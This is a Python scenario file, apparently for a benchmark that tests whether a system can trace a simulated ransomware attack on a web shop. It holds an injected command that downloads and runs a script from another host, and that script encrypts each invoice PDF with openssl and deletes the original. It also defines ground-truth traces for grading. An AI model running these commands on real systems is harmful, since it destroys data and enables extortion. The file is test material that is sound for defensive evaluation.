"""An injected command fetches a script, which encrypts each invoice, deletes the original and leaves a note.

The key is all zeros, and the invoices are made up.
"""

from bench.stories.guest.machine import put, sh
from bench.stories.guest.scenes import start_shop_host
from bench.stories.guest.stage import Stage
from bench.stories.guest.web import SERVER
from bench.stories.truth import Step, Trace, Truth, chain, connection, file, process

FOLDER, LOCKER, INVOICES = "/srv/invoices", "/var/tmp/lk", 40
NOTE = f"{FOLDER}/READ_ME.txt"
SCRIPT = f"""#!/bin/sh
for name in $(find {FOLDER} -name '*.pdf'); do
  openssl enc -aes-128-ctr -K {"0" * 32} -iv {"0" * 32} -in $name -out $name.lkd && rm $name
done
echo 'This is an exercise.' >{NOTE}
"""


def play(stage: Stage) -> Truth:
    site = start_shop_host(stage)
    for number in range(INVOICES):
        put(f"{FOLDER}/{2020 + number % 4}/{number}.pdf", f"invoice {number}\n")
    sh(f"chown -R www-data {FOLDER}")
    stage.world.files["lk"] = SCRIPT.encode()
    intruder, source = stage.address(), stage.address()

    with stage.recording("web1"):
        site.await_visits(100, 200)
        site.calm_down()
        attack = site.inject(intruder, f"curl -s -o {LOCKER} http://{source}/lk; chmod +x {LOCKER}; {LOCKER}")
        site.await_visits(30, 60)

    victim = f"{FOLDER}/2021/17.pdf"
    roles = {
        "attack": attack.connection,
        "server": SERVER,
        "shell": process("dash", "*chmod +x*"),
        "source": connection(source),
        "curl": process("curl"),
        "program": file(LOCKER),
        "locker": process("dash", f"/bin/sh {LOCKER}"),
        "openssl": process("openssl", f"* {victim} *"),
        "invoice": file(victim),
        "encrypted": file(f"{victim}.lkd"),
        "note": file(NOTE),
    }
    delivery = [*chain("attack", "server", "shell", "curl", "program", "locker"), Step("shell", "locker")]
    download, note, damage = Step("source", "curl"), Step("locker", "note"), chain("locker", "openssl", "encrypted")
    return Truth(
        roles,
        [
            Trace("backward", f"file:{NOTE}", [*delivery, download, note], entry=("attack",), fallback="locker"),
            Trace(
                "backward",
                f"file:{victim}.lkd",
                [*delivery, download, *damage, Step("invoice", "openssl")],
                entry=("attack",),
                fallback="openssl",
            ),
            Trace("forward", f"ip:{intruder}", [*delivery, note], fallback="shell", cleans_up=True),
        ],
        leftovers=("program", "note"),
        by_products=(f"{FOLDER}/*.lkd",),
    )
